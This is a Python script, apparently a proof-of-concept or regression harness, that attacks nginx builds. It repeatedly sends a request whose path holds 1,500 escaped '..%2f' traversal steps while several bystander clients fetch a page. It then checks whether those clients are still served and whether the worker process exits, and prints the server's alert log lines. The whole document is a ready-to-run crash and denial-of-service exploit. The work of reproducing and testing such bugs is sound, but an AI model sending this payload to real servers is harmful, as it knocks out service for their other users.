"""usage: nginx_attack.py PROGRAM...

One client climbs far above the root of its URI, again and again, while others fetch a page."""

import socket
import sys
from contextlib import ExitStack
from functools import partial
from pathlib import Path

from bystanders import bystanders
from nginx_server import PAGE, Server, status_of
from waiting import wait_until

CLIENTS = 4
ROUNDS = 3
# Each step goes back to a slash in memory. They are escaped, so that the request holds none.
ATTACK = b"GET /%b HTTP/1.1\r\nHost: h\r\n\r\n" % (b"..%2f" * 1500)


def fetch(client: socket.socket) -> bool:
    client.sendall(b"GET /a/../index.html HTTP/1.1\r\nHost: h\r\n\r\n")
    reply = b""
    while not reply.endswith(PAGE) and (data := client.recv(4096)):
        reply += data
    return status_of(reply) == "HTTP/1.1 200 OK"


def attack(server: Server) -> None:
    with ExitStack() as stack:
        load = [partial(fetch, stack.enter_context(server.connect())) for _ in range(CLIENTS)]
        with bystanders(load) as others_are_served:
            for _ in range(ROUNDS):
                print("closed after:", status_of(server.exchange(ATTACK, hang_up=False)))
                if not others_are_served():
                    wait_until(lambda: server.log("exited"))
                    break
    print("alerts:", *server.log(r"\[alert\] \S+ (.{,200})"), sep="\n")


if __name__ == "__main__":
    for program in map(Path, sys.argv[1:]):
        print(f"== {program.name}", flush=True)
        with Server(program) as server:
            attack(server)
